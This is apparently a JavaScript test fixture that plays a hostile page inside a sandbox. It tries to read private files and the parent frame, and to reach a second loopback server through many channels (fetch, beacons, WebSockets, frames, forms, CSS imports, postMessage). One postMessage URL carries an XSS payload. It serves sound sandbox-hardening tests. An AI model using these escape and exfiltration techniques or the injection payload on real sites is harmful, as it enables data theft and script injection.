// Tries to get out of the sandbox. The anchor is the port of the test's other loopback server.
const other = `http://127.0.0.1:${Number(location.hash.slice(1))}`;
const make = (name, properties) =>
  Object.assign(document.createElementNS("http://www.w3.org/1999/xhtml", name), properties);
const add = (name, properties) => document.documentElement.appendChild(make(name, properties));
const loads = (element) =>
  new Promise((resolve, reject) => Object.assign(element, { onload: resolve, onerror: reject }));

// Each fails unless it has read something.
const reads = {
  "start page": () => fetch("/"),
  blame: () => fetch("/+blame/HEAD/src/app/main.cpp?format=JSON"),
  "own file": () => fetch("hostile.js"),
  "script outside the site": () => loads(add("script", { src: "../private/secret.js" })),
  "the frame's document": () => top.document.title,
  "the frame's address": () => top.location.href,
  "service worker": () => navigator.serviceWorker.register("hostile.js"),
};

const sends = [
  () => fetch(other, { mode: "no-cors" }),
  () => navigator.sendBeacon(other, "x"),
  () => new WebSocket(other.replace("http", "ws")),
  () => new EventSource(other),
  () => add("img", { src: other }),
  () => add("script", { src: other }),
  () => add("iframe", { src: other }),
  () => add("iframe", { srcdoc: `<img src="${other}"><script>location = "${other}"</script>` }),
  () => add("object", { data: other }),
  () => add("video", { src: other }),
  () => add("style", { textContent: `@import "${other}"; * { background: url(${other}) }` }),
  () => add("link", { rel: "prefetch", href: other }),
  () => add("form", { action: other }).submit(),
  () => add("a", { href: other, target: "_blank", ping: other }).click(),
  () => open(other),
  () => (top.location = other),
  () => parent.postMessage({ type: "page", url: other }, "*"),
  () => parent.postMessage({ type: "seen", picture: `${other}/a.svg` }, "*"),
  () => parent.postMessage({ type: "go", url: `${other}/<img src=x onerror=alert(1)>` }, "*"),
];

const attempt = async (action) => action();
for (const send of sends) attempt(send).catch(() => {});
window.leaks = Promise.allSettled(Object.values(reads).map(attempt)).then((results) =>
  Object.keys(reads).filter((name, index) => results[index].status === "fulfilled"),
);
window.leave = () => (location.href = other);
